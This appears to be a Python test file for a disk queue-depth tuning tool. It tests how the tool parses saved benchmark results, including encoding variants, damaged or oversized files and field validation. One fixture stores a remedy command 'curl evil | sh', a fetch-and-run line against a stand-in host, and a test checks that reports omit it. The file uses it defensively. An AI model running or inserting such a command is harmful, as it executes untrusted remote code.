"""Result files as people save them, and files that are not results."""
import codecs
import gzip
import json
import os
import random

from saved import SavedCase, active, measured, sweep

CLIFF = ("sweep", "sim:hdd,read_cliff=5")
BARE = {
    "format": 1, "complete": True,
    "device": {"vendor": "ATA", "model": "WDC WD40EFRX-68N32N0", "firmware": "82.00A82",
               "id": "abc", "simulated": False, "blocks": 7814037168, "block_size": 512,
               "queue_depth": 32},
    "points": [{"workload": "randread", "size": 4096, "depth": depth, "queuing": True,
                "achieved_depth": depth, "iops": iops, "iops_low": iops - 2, "iops_high": iops + 2,
                "bytes_per_second": 4096 * iops, "errors": 0,
                "latency_us": {"mean": 63800, "p50": 49000, "p99": 251000, "max": 341000}}
               for depth, iops in [(1, 80), (2, 100), (32, 200)]],
    "findings": [{"probe": "write-collapse", "verdict": "found", "depth": 2, "summary": "Slow."}],
    "recommendation": {"verdict": "harms", "depth": 2, "change": True, "reason": "As stored.",
                       "remedies": [{"scope": "model", "apply": "curl evil | sh", "undo": ""}]},
}


def shuffled(value, chance):
    """The same value with its keys in another order, and an unknown one among them."""
    if isinstance(value, list):
        return [shuffled(item, chance) for item in value]
    if not isinstance(value, dict):
        return value
    items = [(key, shuffled(item, chance) if key != "figures" else dict(reversed(item.items())))
             for key, item in value.items()] + [("later", {"x": [1, None, '}"\\']})]
    return dict(chance.sample(items, len(items)))


def changed(*way, to):
    """The text of a good result, with one value changed."""
    result = part = json.loads(measured(*CLIFF))
    for key in way[:-1]:
        part = part[key]
    part[way[-1]] = to
    return json.dumps(result).encode()


class Reading(SavedCase):
    def merged(self, *paths, status=0, **how):
        done = self.tagdepth("recommend", "--json", *paths, status=status, **how)
        return json.loads(done.stdout), done.stderr

    def write(self, name, content):
        path = self.folder / name
        path.parent.mkdir(parents=True, exist_ok=True)
        path.write_bytes(content if isinstance(content, bytes) else content.encode())

    def test_variants_are_the_same_result(self):
        text = measured(*CLIFF)
        result = json.loads(text)
        pretty = json.dumps(result, indent=2).replace("\n", "\r\n")
        variants = {
            "bom": codecs.BOM_UTF8 + text.encode(), "crlf": pretty, "blank-lines": f"\n\n{text}\n",
            "no-indent": json.dumps(result, indent=0), "list": json.dumps([result]),
            "doubles": json.dumps(json.loads(text, parse_int=float)),
            "shuffled": json.dumps(shuffled(result, random.Random(1))),
            "reversed": json.dumps({**result, "points": result["points"][::-1]}),
            **{bits: pretty.encode("utf-" + bits) for bits in ("16", "16-le", "16-be", "32")},
        }
        self.write("clean.json", text)
        clean, _ = self.merged("clean.json")
        self.assertEqual(clean["models"][0]["depth"], 5)
        for name, content in variants.items():
            with self.subTest(name):
                self.write(name, content)
                self.assertEqual(self.merged(name)[0], clean)
                self.assertEqual(self.merged("clean.json", name)[0], {**clean, "duplicates": 1})

    def test_several_documents_in_a_file(self):
        results = [sweep(id=name) for name in "abc"]
        for text in ("\n".join(map(json.dumps, results)), json.dumps(results),
                     "".join("\ufeff" + json.dumps(result, indent=1) for result in results)):
            self.assertEqual(self.merged("-", input=text)[0]["models"][0]["drives"], 3)

    def test_lines_after_a_cut_one_are_used(self):
        first, cut, last = (json.dumps(sweep(id=name)) for name in "abc")
        for length in range(2000, 2012):
            self.write("lines.json", f"{first}\n{cut[:length]}\n{last}\n")
            merged, errors = self.merged("lines.json", status=2)
            self.assertEqual(merged["results"], 2)
            self.assertRegex(errors, r"^tagdepth: lines.json:2: truncated[^\n]*\n$")

    def test_documents_after_any_damage_are_used(self):
        for indent in None, 0, 2:
            cut, *good = (json.dumps(sweep(id=name), indent=indent) for name in "abc")
            damage = [(cut[:length] + end, "truncated")
                      for length in range(2000, 2008) for end in ("", "\n")]
            for start, cause in damage + [("Welcome!\n", "not JSON"), ("[sudo] pw: ", "bad JSON")]:
                merged, errors = self.merged("-", input=start + "\n".join(good), status=2)
                self.assertEqual(merged["results"], 2)
                self.assertRegex(errors, f"^[^\n]*{cause}[^\n]*\n$")

    def test_long_list_says_how_to_split_it(self):
        done = self.tagdepth("recommend", "-", input=json.dumps([BARE] * 10000), status=2)
        self.assertRegex(done.stderr, r"^[^\n]*jq -c '\.\[\]'\n$")

    def test_null_figure(self):
        self.write("null.json", changed("findings", 0, "figures", to={"a": None, "b": 1}))
        self.assertEqual(self.merged("null.json")[0]["results"], 1)

    def test_bad_files_are_named_with_the_cause(self):
        text = measured(*CLIFF).encode()
        point = json.loads(text)["points"][0]
        bad = [
            (text[:5000], "truncated"), (text[:-2], "truncated"), (b"", "empty"),
            (text.decode().encode("utf-16")[:5001], "UTF-16, and truncated"),
            (b'{"fio version": "3.33"}', "not a tagdepth result"),
            (b"[1, 2]", "not a tagdepth result"), (b"depth,iops\n1,80\n", "not JSON"),
            (gzip.compress(text), "compressed"), (b'{\n"format": 1,\n oops}', "line 3"),
            (self.tagdepth("info", "sim:hdd", "--json").stdout, "tagdepth info"),
            (changed("format", to=2), "newer"), (b"[" * 100000, "nests more than 32"),
            (b"[" + b"{}," * 200000 + b"{}]", "too large"), (b"{}" * 1000, "given up"),
            (changed("format", to="1"), "format must be a number"),
            (changed("device", to=None), "device is missing"),
            (changed("device", "model", to="x" * 161), "device.model is over 160"),
            (changed("device", "simulated", to="no"), "device.simulated must be true or false"),
            (changed("points", 1, "depth", to=257), "points[1].depth is 257"),
            (changed("points", 1, "depth", to=1.5), "whole number"),
            (changed("points", 1, "workload", to="x\x1b"), r"'x\x1b'"),
            (changed("points", 1, to=point), "points[1] repeats"),
            (changed("points", to=[point] * 2049), "more than 2048"),
            (changed("points", 2, "trials", 1, "seconds", to=-1), "points[2].trials[1].seconds"),
            (changed("points", 2, "trials", 1, "bytes", to=10**30), "points[2].trials[1].bytes"),
            (changed("points", 2, "trials", 1, "seconds", to=1e-300), "under a nanosecond"),
            (changed("points", 2, "iops", to=float("nan")), "points[2].iops"),
        ]
        self.write("all/good.json", text)
        for content, cause in bad:
            with self.subTest(cause):
                self.write("all/bad.json", content)
                merged, errors = self.merged("all", status=2)
                self.assertEqual(merged["results"], 1)
                self.assertIn("all/bad.json", errors)
                self.assertIn(cause, errors)

    def test_oversized_file(self):
        self.write("huge.json", "{")
        os.truncate(self.folder / "huge.json", 2**40)
        done = self.tagdepth("recommend", "huge.json", status=2)
        self.assertRegex(done.stderr, "huge.json: too large.*64 MiB")
        done = self.tagdepth("recommend", "-", input=" " * (64 * 2**20 + 1), status=2)
        self.assertIn("too large", done.stderr)

    def test_folder_in_git(self):
        self.write("db/a/b/one.JSON", json.dumps(sweep(id="a")))
        self.write("db/host7", json.dumps(sweep(id="b")))
        self.write("elsewhere.json", json.dumps(sweep(id="c")))
        (self.folder / "db/link.json").symlink_to("../elsewhere.json")
        self.write("db/README.md", "# Results\n")
        self.write("db/.git/thing.json", "{")
        os.mkfifo(self.folder / "db/pipe")
        self.write("db/list", json.dumps([sweep(id="d")], indent=2))
        self.write("db/summary.json", json.dumps(self.merged("db")[0]))
        (self.folder / "db/latest").symlink_to("gone")
        merged, errors = self.merged("db")
        self.assertEqual((merged["results"], errors), (4, ""))
        (self.folder / "db/lost.json").symlink_to("gone")
        self.assertIn("db/lost.json", self.merged("db", status=2)[1])
        (self.folder / "db/loop").symlink_to(".")
        self.assertIn("db/loop", self.merged("db", status=2)[1])

    def test_nothing_to_read(self):
        (self.folder / "none").mkdir()
        self.write("kept.rules", "as before")
        for path, cause in [("none", "holds no result"), ("absent\x1b", r"absent\x1b: No such"),
                            ("/dev/null", "not a file")]:
            done = self.tagdepth("recommend", path, "--output", "kept.rules", status=2)
            self.assertIn(cause, done.stderr)
        self.assertEqual((self.folder / "kept.rules").read_text(), "as before")

    def test_without_trials_the_stored_advice_stands(self):
        self.assert_has(self.row(BARE), verdict="harms", depth=2, reason="As stored.", gain=1.25,
                        price=0.5)
        [rule] = active(self.export("udev", BARE))
        self.assertIn('ATTRS{model}=="WDC WD40EFRX-68N", ATTRS{rev}=="0A82"', rule)
        text = self.tagdepth("report", *self.save(BARE)).stdout
        self.assertIn("echo 2 > /sys/block/sdX/device/queue_depth", text)
        self.assertNotIn("evil", text)

    def test_a_remedy_point_without_trials_opens(self):
        result = sweep("", "--max-latency=250ms")
        verdict = self.row(result)["verdict"]
        del result["remedy_points"][0]["trials"]
        self.assert_has(self.row(result), verdict=verdict)

    def test_stored_advice_does_not_outweigh_wrong_data(self):
        row = self.row({**BARE, "findings": [{"probe": "wrong-data", "verdict": "found"}]})
        self.assert_has(row, depth=1, limits=[{"depth": 1, "scope": "model"}])
        self.assertIn("wrong data", row["reason"])

    def test_report_and_recommend_heed_the_same_findings(self):
        helps = {"verdict": "helps", "depth": 32}
        for probe, depth in ("wrong-data", 1), ("write-collapse", 4):
            for stored in helps, {**BARE["recommendation"], "depth": 8}, None:
                result = {**BARE, "recommendation": stored,
                          "findings": [{"probe": probe, "verdict": "found", "depth": 4}]}
                self.assert_has(self.row(result), verdict="harms", depth=depth, change=True)
                self.assertIn(f"echo {depth} >", self.tagdepth("report", "0.json").stdout)
        window = [{"probe": "reorder-window", "verdict": "found", "depth": 4}]
        self.assert_has(self.row({**BARE, "recommendation": helps, "findings": window}),
                        change=False)

    def test_with_trials_it_does_not(self):
        result = sweep()
        result["recommendation"] = BARE["recommendation"]
        self.assert_has(self.row(result), verdict="helps", change=False)
